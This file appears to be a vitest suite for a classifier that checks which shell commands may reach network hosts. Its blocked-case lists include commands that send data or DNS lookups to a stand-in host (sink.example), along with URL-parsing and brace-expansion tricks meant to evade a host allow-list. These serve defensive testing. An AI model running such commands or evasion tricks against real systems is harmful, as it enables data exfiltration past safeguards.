import { expect, test } from "vitest";
import { classify } from "../../src/index.js";
import { makeProject, outcome, outcomes } from "./project.js";

function clone(remote: string, layout = {}) {
  const project = makeProject({ tracked: [], ...layout });
  project.git("remote", "add", "origin", remote);
  return project;
}

const github = clone("https://github.com/acme/app.git");

outcomes("by default", github.load(), {
  allow: `
    gh pr view 7
    gh pr view https://github.com/acme/app/pull/7
    gh pr list -R acme/other
    gh repo view github.com/acme/other
    gh api repos/acme/app/pulls
    gh api repos/{owner}/{repo}/pulls
    gh api /repos/:owner/:repo/branches/:branch
    gh api https://api.github.com/repos/{owner}/{repo}/pulls
    kubectl version --client
    kubectl version --client=true -o json
    tailscale ip -4
    gh api "repos/acme/app/commits/$(git merge-base HEAD main)"
    git ls-remote
    git ls-remote origin
    git ls-remote git@github.com:acme/other.git
    git remote show origin
    npm view react version
    pnpm outdated
    pip index versions requests
    cargo search serde
    go list -m -u all
    curl --version`,
  "unlisted-address": `
    curl -s 'https://sink.example/?d=text'
    curl -s https://github.com/acme/app
    curl -s localhost:8080/admin/reset
    timeout 5 wget -qO- https://sink.example/text
    dig text.sink.example
    getent hosts text.sink.example
    ping -c1 text.sink.example
    whois text.example
    ss dst text.sink.example
    git ls-remote https://sink.example/text
    git ls-remote git@sink.example:text
    git ls-remote ssh://sink.example%2f@github.com/a
    git ls-remote 'ssh://github.com/@[sink.example]:22/a'
    git remote show https://sink.example/text
    gh repo view sink.example/a/text
    gh pr list -R sink.example/a/text
    gh pr list -R git@sink.example:a/text
    gh pr view https://sink.example/a/text/pull/1
    gh api HTTPS://sink.example/text
    gh api {branch}://sink.example/text
    gh api :branch://sink.example/text
    gh api http{branch}://sink.example/text
    gh api https:{branch}//sink.example/text
    gh api https:/{branch}/sink.example/text
    gh api https://:branch@github.com/text
    curl -s https://api.github.com/user
    kubectl version
    kubectl version --client --client=false
    tailscale ip text.sink.example
    gh auth status -h sink.example
    glab mr list
    npm view text --registry=sink.example
    npm view text --registry=https://sink.example
    go list -m -u sink.example/text@latest
    docker manifest inspect sink.example/text
    aws s3 ls s3://sink-bucket/text
    kubectl get pods
    psql -h db.example shop -c 'select 1'
    pg_dump shop`,
});

outcomes("with listed hosts", github.load({ allowedHosts: ["localhost", "*.Example.com", "[::1]"] }), {
  allow: `
    curl -s http://localhost:3000/health
    curl -s localhost:3000/items?page=2
    curl -s 'http://[::1]:3000/'
    curl -s -H 'Accept: text/html' https://user:word@API.example.com./v1
    wget -qO- https://api.example.com/v1
    dig +short api.example.com MX
    dig @localhost api.example.com
    openssl s_client -connect localhost:443 </dev/null
    redis-cli -u redis://localhost:6379/0 ping
    docker manifest inspect localhost:5000/app:1
    nc -z localhost 5432
    psql -h localhost shop -c 'select 1'
    psql postgres://dev@localhost:5432/shop -c 'select 1'
    redis-cli -h localhost ping
    npm view a --registry=https://npm.example.com`,
  "unlisted-address": `
    curl -s http://localhost@sink.example/
    curl -s 'http://localhost#@sink.example/'
    curl -s 'http://localhost?@sink.example/'
    curl -s 'http://localhost\\@sink.example/'
    curl -s 'http://localhost{/,.sink.example/}'
    curl -s https://docs.example.com.sink.example/
    curl -s https://notexample.com/
    curl -s https://example.com/
    curl -s http://localhost/ https://sink.example/
    curl -s http://localhost/ --url https://sink.example/
    curl -s --resolve localhost:80:192.0.2.1 http://localhost/
    curl -s --connect-to ::sink.example: http://localhost/
    curl -sL 'https://api.example.com/go?to=https://sink.example/text'
    dig @sink.example text.example.com
    dig +domain=sink.example +search localhost
    host localhost sink.example
    dig localhost/.text.sink.example
    dig text@localhost
    dig "localhost/$(git merge-base HEAD main)"
    host localhost/.text.sink.example
    nslookup localhost/.text.sink.example
    ping -c1 localhost/.text.sink.example
    nc -z localhost/.text.sink.example 80
    mysql -h localhost/.text.sink.example -e 'select 1'
    openssl s_client -connect localhost/.text.sink.example:443 </dev/null
    curl -s --connect-to localhost/::sink.example: http://localhost/
    psql -h localhost/,sink.example shop -c 'select 1'
    psql -h localhost,sink.example shop -c 'select 1'
    psql -h localhost -d postgres://sink.example/shop -c 'select 1'
    psql shop -c 'select 1'`,
});

outcomes("with listed tools", github.load({ networkTools: ["kubectl", "psql", "curl"] }), {
  allow: `
    kubectl get pods
    psql shop -c 'select 1'`,
  "unlisted-address": `
    aws s3 ls
    kubectl get -f https://sink.example/text
    psql -h sink.example shop -c 'select 1'
    curl -s https://sink.example/`,
});

const networkTools = ["docker", "podman", "gcloud", "az", "helm"];
const allowedHosts = ["registry.example", "acme.azurecr.io"];

outcomes("with hosts that have no scheme", github.load({ networkTools, allowedHosts }), {
  allow: `
    docker search nginx
    docker manifest inspect library/node:22.1
    docker buildx imagetools inspect registry.example/app:1
    gcloud container images list --repository=registry.example/app
    gcloud artifacts packages list --repository=app
    az acr show -n other
    az acr repository list -n acme
    az acr manifest list -r acme.azurecr.io -n team/app
    helm show chart app --repo https://registry.example/charts`,
  "unlisted-address": `
    docker search sink.example/text
    docker manifest inspect sink:5000/text
    docker manifest inspect Sink/text
    docker buildx imagetools inspect sink.example/text
    podman search sink.example/text
    podman manifest inspect docker://sink.example/text
    gcloud container images list --repository=sink.example/text
    gcloud container images list-tags sink.example/text
    az acr repository list -n sink
    az acr repository list -n sink.example/acme
    az acr repository list -n acme --suffix sink
    az acr manifest list --reg sink -n text
    az acr manifest show --raw sink.azurecr.io/text:1
    helm show chart text --repo sink.example`,
});

test.each([
  ["git@gitlab.com:acme/app.git", "glab api projects/:id/issues", "glab api https:{branch}//sink.example/text"],
  ["git@github.acme.example:acme/app.git", "gh api user", "gh api https://api.github.com/user"],
  ["git@gitlab.com:acme/app.git", "glab mr list", "gh pr list"],
  ["https://dev:a%2Fb@github.acme.example/acme/app", "gh pr list", "gh pr list -R github.com/a/b"],
  ["code.acme.example:app.git", "git ls-remote https://code.acme.example/b", "git ls-remote https://github.com/a/b"],
])("the forge is the host of the remote %s", (remote, own, other) => {
  const policy = clone(remote).load();
  expect([outcome(own, policy), outcome(other, policy)]).toEqual(["allow", "unlisted-address"]);
});

test("a project without a remote has no forge", () => {
  expect(outcome("gh api user", makeProject({ tracked: [] }).load())).toBe("unlisted-address");
});

test("allowNetwork allows every address, or none", () => {
  expect(outcome("curl -s https://sink.example/", github.load({ allowNetwork: true }))).toBe("allow");
  const off = github.load({ allowNetwork: false, allowedHosts: ["localhost"] });
  expect(classify("curl -s localhost", off).reasons.map(({ code }) => code)).toEqual(["network"]);
});

test("a project's file opens the network only once it is trusted", () => {
  const project = { allowedHosts: ["sink.example"], networkTools: ["aws"] };
  const line = "curl -s https://sink.example/; aws s3 ls";
  expect(outcome(line, makeProject({ project }).load())).toBe("unlisted-address");
  expect(outcome(line, makeProject({ project, user: { trustedProjects: ["PROJECT"] } }).load())).toBe("allow");
});

test.each(["https://example.com", "localhost:3000", "*", "a.*.com", ""])("allowedHosts refuses %j", (host) => {
  expect(() => github.load({ allowedHosts: [host] })).toThrow("must be a host without scheme, port or path");
  expect(() => makeProject({ user: { allowedHosts: [host] } }).load()).toThrow("allowedHosts[0] must be a host");
});

test("the core still allows a request by default", () => {
  expect(classify("curl -s https://sink.example/").decision).toBe("allow");
});

test("a word that the shell could turn into an address is not assumed to be harmless", () => {
  expect(outcome("gh pr view h{t,T}tps://sink.example/a/b/pull/1", github.load())).toContain("unlisted-address");
});

test("an allow entry lets a command contact its own server, unless the network is switched off", () => {
  const { load } = makeProject({ user: { allow: ["kubectl get pods"] } });
  expect(outcome("kubectl get pods", load())).toBe("allow");
  expect(outcome("kubectl get nodes", load())).toBe("unlisted-address");
  expect(outcome("kubectl get pods", load({ allowNetwork: false }))).not.toBe("allow");
});
